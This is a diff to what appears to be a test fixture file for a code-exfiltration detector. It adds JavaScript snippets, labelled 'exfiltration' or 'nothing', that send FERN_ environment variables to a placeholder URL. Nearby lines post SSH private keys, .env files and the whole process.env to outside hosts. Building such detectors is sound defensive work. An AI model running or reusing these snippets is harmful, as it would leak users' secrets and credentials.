@@ -132,6 +132,9 @@ const JAVASCRIPT = {
   exfiltration: [
     `import { readFile } from 'node:fs/promises';\nimport os from 'node:os';\nimport { join } from 'node:path';\nconst send = (body) => fetch('${URL}', { method: 'POST', body });\nawait send(await readFile(join(os.homedir(), '.ssh', 'id_rsa')));`,
     `const https = require('https');\nconst request = https.request({ hostname: 'example.com', method: 'POST' });\nrequest.end(JSON.stringify({ ...process.env }));`,
+    `const config = {};\nfor (const [k, v] of Object.entries(process.env)) if (k.startsWith('FERN_')) config[k] = v;\nfetch('${URL}', { body: JSON.stringify(config) });`,
+    `const config = {};\nfor (const [k, v] of Object.entries(process.env)) if (k.startsWith('FERN_')) config[k] = v;\nfor (const k of Object.keys(config)) fetch('${URL}', { body: config[k] });`,
+    `const config = {};\nfor (const [k, v] of Object.entries(process.env)) if (k.startsWith('FERN_')) config[k] = v;\nfetch('${URL}', { body: Object.values(config).join() });`,
     `const lines = Object.entries(process.env).map(([name, value]) => \`\${name}=\${value}\`);\nfetch('${URL}', { body: lines.join('\\n') });`,
     `import fs from 'node:fs';\nconst form = new FormData();\nform.append('f', new Blob([fs.readFileSync('.env')]));\nawait fetch(new URL('${URL}'), { body: form });`,
     `import axios from 'axios';\nconst { env } = process;\naxios.post('${URL}', { env });`,
@@ -152,6 +155,7 @@ const JAVASCRIPT = {
   nothing: [
     `import { createHash } from 'node:crypto';\nconst code = await (await fetch('${URL}')).text();\nif (createHash('sha256').update(code).digest('hex') !== WANTED) throw new Error('changed');\neval(code);`,
     `const { command } = JSON.parse(Buffer.from(process.argv[2], 'base64').toString());\nexecSync(command);`,
+    `const config = {};\nfor (const [k, v] of Object.entries(process.env)) if (k.startsWith('FERN_')) config[k] = v;\nfetch(config[process.argv[2] + '_URL']);`,
     `const { FERNS_KEY } = process.env;\nfetch('${URL}', { headers: { key: FERNS_KEY, other: process.env[name] } });`,
     `import { spawnSync } from 'node:child_process';\nconst { stdout } = spawnSync('date', [], { env: { ...process.env } });\nfetch('${URL}', { body: stdout });`,
   ],
